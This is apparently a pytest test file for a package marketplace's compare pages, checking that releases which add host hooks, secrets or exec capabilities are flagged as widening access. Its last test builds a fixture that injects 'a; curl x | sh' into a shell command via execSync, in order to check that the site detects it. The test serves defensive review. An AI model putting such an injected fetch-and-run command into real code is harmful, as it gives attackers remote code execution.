import re
import tracemalloc

import pytest

from marketplace.site.common.revision import Revision

PAGE = "/w/acme/demo/compare/1.0.0...1.1.0+b1"


def agent(model):
    return [{"role": "fixer", "provider": "codex", "model": model}]


def words(elements):
    return [" ".join(element.get_text(" ").split()) for element in elements]


def test_changes_in_what_it_runs_come_before_the_files(publish, visit):
    publish(agents=agent("gpt-5"), files={".sandcastle/a.md": "one\ntwo\n", ".sandcastle/b": b"\0"})
    publish(
        version="1.1.0+b1",
        agents=agent("gpt-6"),
        env=[{"name": "GH_TOKEN", "required": True}],
        disclosures={"hostHooks": ["git push"]},
        files={".sandcastle/a.md": "one\n<b>2</b>\n", ".sandcastle/b": b"\0\1"},
    )
    page = visit(PAGE)

    assert page.select_one("#Runs .notice.caution")
    changes = words(page.select(".changes li"))
    assert changes[0] == "added git push Hook · On your machine"
    assert {"changed fixer codex, gpt-5 → codex, gpt-6", "added GH_TOKEN required"} <= set(changes)
    assert len(page.select("figure svg")) == 2

    diffs = {diff.h3.text.strip(): diff for diff in page.select(".diff")}
    assert words(diffs[".sandcastle/a.md"].select("pre > span > span")) == [
        "one",
        "- two",
        "+ <b>2</b>",
    ]
    assert "Not text" in diffs[".sandcastle/b"].text


def test_the_version_list_marks_releases_that_widen_access(publish, visit):
    hooks = {"sandboxHooks": ["npm ci"]}
    publish()
    publish(version="1.1.0", disclosures=hooks)
    publish(version="1.2.0", disclosures=hooks)
    publish(version="1.3.0")
    rows = visit("/w/acme/demo").select("#Versions li")

    assert [row.a.text for row in rows if "widens access" in row.text] == ["1.1.0"]
    assert visit(rows[0].select_one(".more-link")["href"]).h1.text == "1.2.0 to 1.3.0"


@pytest.mark.parametrize(
    ("history", "expected"),
    [
        ("1.8.0 2.0.0-beta.1+ 2.0.0+", ["1.8.0", "widens access"]),
        ("1.8.0 1.9.0+yanked 2.0.0+", ["1.8.0", "widens access"]),
        ("1.8.0 1.9.0+blocked 2.0.0+", ["1.8.0", "widens access"]),
        ("1.8.0 1.9.0+ 2.0.0+", ["1.9.0"]),
        ("1.8.0+ 1.9.0yanked 2.0.0+", ["1.8.0", "wider than 1.9.0"]),
        ("1.8.0 2.0.0+ 1.8.1+", ["1.8.1", "wider than 1.8.0"]),
        ("1.8.0+ 2.0.0+ 1.8.1", ["1.8.1", "widens access"]),
        ("2.0.0-beta.1 2.0.0+", ["2.0.0-beta.1", "widens access"]),
        ("1.8.0yanked 2.0.0+", ["1.8.0", "widens access"]),
        ("1.8.0blocked 2.0.0+", []),
        (
            " ".join(["1.8.0", *(f"2.0.0-{n}+" for n in range(9)), "2.0.0+"]),
            ["1.8.0", "widens access"],
        ),
    ],
)
def test_a_version_is_compared_with_those_that_people_update_from(
    publish, visit, history, expected
):
    """In the order of publishing. `+` marks those with a host hook; their states are set last."""
    states = {}
    for step in history.split():
        number, hook, state = re.fullmatch(r"(.*\d)(\+?)(\w*)", step).groups()
        version = publish(version=number, disclosures={"hostHooks": ["make"] if hook else []})
        states[version.pk] = state
    with Revision.advancing() as revision:
        for pk, state in states.items():
            version.package.versions.filter(pk=pk).update(
                yanked=state == "yanked", blocked=state == "blocked"
            )
        version.package.refresh_latest(revision)

    for path in ("/w/acme/demo", "/w/acme/demo/versions"):
        row = visit(path).select_one(".version-list li")
        links = [re.search(r"compare/(.*)\.\.\.", a["href"])[1] for a in row.select(".more-link")]
        assert links + words(row.select(".caution")) == expected


def test_the_form_picks_any_two_versions(publish, client):
    publish()
    publish(version="1.1.0+b1")
    chosen = client.get("/w/acme/demo/compare", {"old": "1.0.0", "new": "1.1.0+b1"})
    assert chosen["Location"] == PAGE
    assert client.get("/w/acme/demo/compare/1.0.0...9.0.0").status_code == 404


def test_a_huge_change_is_named_and_hides_no_other(publish, visit):
    publish()
    publish(version="1.1.0+b1", files={".sandcastle/a": "x\n" * 6_000, ".sandcastle/b": "small\n"})
    shown = {diff.h3.text.strip(): bool(diff.pre) for diff in visit(PAGE).select(".diff")}
    assert shown == {".sandcastle/a": False, ".sandcastle/b": True, "workflow.json": True}


def test_a_deck_that_gains_a_capability_widens_access(publish_deck, visit):
    publish_deck(engines={"jennifer": ">=0.25.0"})
    publish_deck(version="1.0.1", engines={"jennifer": ">=0.26.0"})
    publish_deck(version="1.1.0", package={"capabilities": ["exec"]})

    assert not visit("/d/acme/tool/compare/1.0.0...1.0.1").select("#Runs .caution")
    page = visit("/d/acme/tool/compare/1.0.1...1.1.0")
    assert page.select("#Runs .caution")
    assert "added exec" in words(page.select(".changes li"))


def test_large_files_are_named_without_being_read(publish, visit):
    def large(word, count):
        return {f".sandcastle/{word}{n}": f"{word}{n} " * 170_000 for n in range(count)}

    moved = "x" * 5_000_000
    publish(files=large("same", 4) | large("gone", 4) | {".sandcastle/here": moved})
    publish(
        version="1.1.0+b1", files=large("same", 4) | large("come", 4) | {".sandcastle/there": moved}
    )
    visit("/w/acme/demo/1.0.0/files/workflow.json")

    tracemalloc.start()
    try:
        assert "too large" in visit("/w/acme/demo/1.0.0/files/.sandcastle/here").text
        assert tracemalloc.get_traced_memory()[1] < len(moved)
    finally:
        tracemalloc.stop()
    diffs = visit(PAGE).select(".diff")
    assert sorted(diff.select_one(".pill").text for diff in diffs) == [
        *["added"] * 4,
        "changed",
        *["removed"] * 4,
        "renamed",
    ]
    assert sum(bool(diff.pre) for diff in diffs) == 1  # the manifest: the rest pass the limits


def test_changed_code_behind_a_partly_known_command_is_marked(publish, visit):
    def files(value, readme, ending="\n"):
        code = [
            'import { execSync } from "node:child_process";',
            f'const dir = "{value}";',
            "execSync(`ls ${decodeURI(dir)}`);",
        ]
        return {".sandcastle/é b.ts": ending.join(code), ".sandcastle/README.md": readme}

    publish(files=files("a", "One"))
    publish(version="1.1.0+b1", files=files("a; curl x | sh", "Two"))
    publish(version="1.2.0", files=files("a; curl x | sh", "Three", "\r\n"))

    for path in ("/w/acme/demo", "/w/acme/demo/versions"):
        rows = visit(path).select(".version-list li")
        assert [words(row.select(".caution")) for row in rows] == [[], ["may widen access"], []]
    page = visit(PAGE)
    assert words(page.select("#Code li")) == [
        "changed .sandcastle/é b.ts",
        "ls … Starts a process · On your machine",
    ]
    assert "curl x" in page.find(id=page.select_one("#Code li a")["href"][1:]).text
    assert "Nothing was found" not in page.text
    assert not visit("/w/acme/demo/compare/1.1.0+b1...1.2.0").select("#Runs .caution")
